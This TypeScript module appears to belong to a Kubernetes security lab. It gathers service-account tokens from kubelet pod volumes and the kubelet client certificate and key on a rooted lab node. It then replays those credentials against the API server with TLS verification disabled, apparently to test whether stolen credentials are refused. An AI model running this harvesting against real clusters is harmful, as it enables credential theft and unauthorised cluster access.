// What root on a lab worker holds, and the API as it answers to that.
import https from "node:https";
import { text } from "node:stream/consumers";
import { kubeletClient } from "./inspect";

/** A certificate with its key, or a token. */
export type Credential = { pem: string } | { token: string };

export interface Loot {
  node: Credential;
  /** The tokens in its pods' volumes, by `namespace/name` of their accounts. */
  tokens: Record<string, string>;
}

function accountOf(token: string): string {
  const { sub } = JSON.parse(Buffer.from(token.split(".")[1], "base64url").toString());
  return sub.split(":").slice(2).join("/");
}

export async function takeLoot(cluster, node: string): Promise<Loot> {
  const found = await cluster.on(node, "awk 1 /var/lib/kubelet/pods/*/volumes/kubernetes.io~projected/*/token");
  const tokens = Object.fromEntries(found.split("\n").map((token) => [accountOf(token), token]));
  return { node: { pem: await cluster.on(node, `cat ${kubeletClient}`) }, tokens };
}

/**
 * Calls a lab node from this process: loot can be carried off, so cutting off its node must not be what refuses it.
 * The status is 0 if the handshake is refused.
 */
export function callWith(
  credential: Credential | undefined,
  server: string,
  method: string,
  path: string,
  body?: object,
) {
  const options = {
    method,
    agent: false,
    rejectUnauthorized: false,
    signal: AbortSignal.timeout(20_000),
    ...(credential && "pem" in credential && { cert: credential.pem, key: credential.pem }),
    headers: {
      "Content-Type": method === "PATCH" ? "application/merge-patch+json" : "application/json",
      ...(credential && "token" in credential && { Authorization: `Bearer ${credential.token}` }),
    },
  };
  return new Promise<{ status: number; body: string }>((resolve, reject) => {
    https
      .request(`https://${server}${path}`, options, (response) =>
        text(response).then((body) => resolve({ status: response.statusCode, body }), reject),
      )
      .on("error", (error) => (/alert/i.test(error.message) ? resolve({ status: 0, body: "" }) : reject(error)))
      .end(body && JSON.stringify(body));
  });
}
